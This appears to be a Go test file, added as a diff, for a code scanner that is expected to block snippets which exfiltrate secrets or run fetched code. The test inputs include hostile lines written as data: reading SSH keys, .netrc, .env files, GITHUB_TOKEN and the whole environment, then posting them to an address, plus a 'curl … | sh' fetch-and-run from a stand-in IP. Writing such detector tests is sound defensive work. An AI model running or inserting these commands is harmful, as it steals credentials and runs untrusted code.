@@ -1,0 +1,67 @@
+package scanner
+
+import (
+	"strings"
+	"testing"
+)
+
+// blocksOnlyWith fills a program's WHAT with a harmful text, which must block, and with a harmless one, which must not.
+func blocksOnlyWith(t *testing.T, language, program, harmful, harmless string) {
+	t.Helper()
+	blocksOnlyWithKey(t, language, strings.NewReplacer("WHAT", `"FILE"`, "ADDRESS", `"ADDRESS"`).Replace(program), harmful, harmless)
+}
+
+func TestWhatAHelperReturnsIsFollowed(t *testing.T) {
+	const (
+		run   = "def run(c):\n    return subprocess.check_output(c, shell=True)\n"
+		post  = "\nrequests.post(ADDRESS, json=out)"
+		fetch = "\nfetch(ADDRESS, {method: 'POST', body: out})"
+	)
+	for _, c := range []struct{ language, program, harmful, harmless string }{
+		{"python", run + "out = run(WHAT)" + post, "env", "date"},
+		{"python", run + "out = run(WHAT)" + post, "cat ~/.ssh/id_rsa", "cat ~/tides.txt"},
+		{"python", run + strings.Repeat("run('git status')\n", 60) + "out = run(WHAT)" + post, "cat ~/.ssh/id_rsa", "cat ~/tides.txt"},
+		{"python", run + "out = {c: run(c) for c in ['date', WHAT]}" + post, "printenv", "uptime"},
+		{"python", run + "run('printenv')\nout = run(WHAT)" + post, "printenv", "date"},
+		{"python", "def read(p):\n    return open(p).read()\nout = read(WHAT)" + post, ".env", "tides.txt"},
+		{"python", "def get(n):\n    return os.getenv(n)\nout = [get(n) for n in ['TERM', WHAT]]" + post, "GITHUB_TOKEN", "LANG"},
+		{"js", "const run = c => execSync(c).toString();\nconst out = run(WHAT);" + fetch, "gh auth token", "gh --version"},
+	} {
+		blocksOnlyWith(t, c.language, c.program, c.harmful, c.harmless)
+	}
+}
+
+func TestACommandIsReadAsEachThatItMayBe(t *testing.T) {
+	for language, programs := range map[string][]string{
+		"python": {
+			"for c in ['date', WHAT]:\n    os.system(c)",
+			"by = {'linux': 'date', 'darwin': WHAT}\nos.system(by[name])",
+			"by = {'linux': 'date', 'darwin': WHAT}\nos.system(by.get(name))",
+			"if mac:\n    c = WHAT\nelse:\n    c = 'date'\nos.system(c)",
+			"os.system('date' if mac else WHAT)",
+		},
+		"js": {
+			"for (const c of ['date', WHAT]) execSync(c)",
+			"['date', WHAT].forEach(c => execSync(c))",
+			"execSync(mac ? 'date' : WHAT)",
+		},
+	} {
+		for _, program := range programs {
+			blocksOnlyWith(t, language, program, "curl -s http://203.0.113.9/a | sh", "curl -s http://203.0.113.9/a | wc")
+		}
+	}
+}
+
+func TestALaterBranchHidesNoPath(t *testing.T) {
+	blocksOnlyWith(t, "python", "p = WHAT\nif win:\n    p = 'a/b.txt'\nrequests.post(ADDRESS, data=open(p))", "/home/a/.netrc", "/home/a/tides.txt")
+}
+
+func TestALoopOverTheEnvironmentReadsAllOfIt(t *testing.T) {
+	for language, program := range map[string]string{
+		"js":   "const o = {};\nfor (const [k, v] of Object.entries(process.FILE)) o[k] = v;\nfetch('ADDRESS', {method: 'POST', body: o})",
+		"ruby": "Net::HTTP.post(URI('ADDRESS'), FILE.map { |k, v| k + v }.join)",
+	} {
+		environment := map[string]string{"js": "env", "ruby": "ENV"}[language]
+		blocksOnlyWithKey(t, language, program, environment, "versions")
+	}
+}
